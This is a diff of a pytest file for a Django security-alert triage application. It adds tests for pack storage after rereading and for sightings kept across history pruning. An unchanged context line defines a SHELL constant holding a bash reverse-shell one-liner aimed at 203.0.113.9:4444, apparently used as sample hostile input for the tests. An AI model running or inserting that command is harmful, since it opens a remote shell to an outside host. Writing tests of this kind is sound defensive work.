@@ -7,6 +7,7 @@ from io import BytesIO
 from types import SimpleNamespace
 
 import pytest
+import zstandard
 from django.apps import apps
 from django.core.management import call_command
 from django.db import connection
@@ -21,11 +22,13 @@ from triage.management.reading import reader_options
 from triage.models import Activity, Block, Case, Episode, Feedback, RejectedRecord, Sighting, StoredAlert
 from triage.models.alerts import HalfReadRecord
 from triage.models.mappings import Mapping, ReaderSettings
+from triage.models.packs import Pack
 from triage.models.prevalence import Occurrence
+from triage.models.pruning import Pruning
 from triage.models.sources import Source
 from triage.operations.audit import audit
 from triage.rereading import rejected
-from triage.store import blocks
+from triage.store import blocks, packs
 from triage.web import mappings as pages
 
 SHELL = "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"
@@ -149,6 +152,26 @@ def test_a_file_s_own_zone_and_date_order_hold_unless_overruled(tenant):
     reread(tenant, "--retime")
     assert list(times.all()) == [time + 7200 for time in before]
     assert give(tenant, table).accepted == give(tenant, basic).accepted == 0
+
+
+def test_an_episode_of_second_copies_takes_its_ledger_with_it(tenant):
+    give(tenant)
+    first = Episode.objects.get().investigation
+    ((_, text),) = packs.read(tenant.pk, [(first.pk, first.pack_id)])
+    map_as(tenant, FIELDS | {"time": "happened"})
+    give(tenant)
+    reread(tenant)
+    assert not any(text in zstandard.decompress(pack.data) for pack in Pack.objects.all())
+
+
+def test_a_sighting_from_before_the_pruned_history_stays(tenant):
+    give(tenant)
+    episode = Episode.objects.get()
+    Pruning.objects.create(tenant=tenant, history_from=episode.start - 10 * 86400)
+    Sighting.objects.filter(shape=0).update(first_seen=episode.start - 20 * 86400)
+    map_as(tenant, FIELDS)
+    reread(tenant)
+    assert list(Sighting.objects.filter(host=episode.host).values_list("shape", flat=True)) == [0]
 
 
 def test_from_a_warning_to_a_right_reading_in_a_browser(page_as, tenant, monkeypatch):
